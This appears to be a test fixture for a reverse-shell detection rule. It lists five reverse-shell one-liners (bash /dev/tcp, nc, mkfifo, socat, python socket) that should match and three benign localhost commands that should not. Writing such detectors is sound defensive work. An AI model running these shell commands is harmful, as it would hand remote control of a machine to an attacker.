rule_id: exec.reverse_shell
match:
  - bash -i >& /dev/tcp/203.0.113.7/4444 0>&1
  - nc -e /bin/sh 203.0.113.7 4444
  - mkfifo f; cat f | sh -i 2>&1 | nc 203.0.113.7 4444 > f
  - socat tcp:203.0.113.7:4444 exec:bash,pty
  - python3 -c 'import socket,os;s=socket.socket();os.dup2(s.fileno(),0)'
no_match:
  - timeout 1 bash -c 'echo > /dev/tcp/localhost/5432'
  - nc -zv localhost 80
  - socat tcp-listen:8080,fork tcp:localhost:80
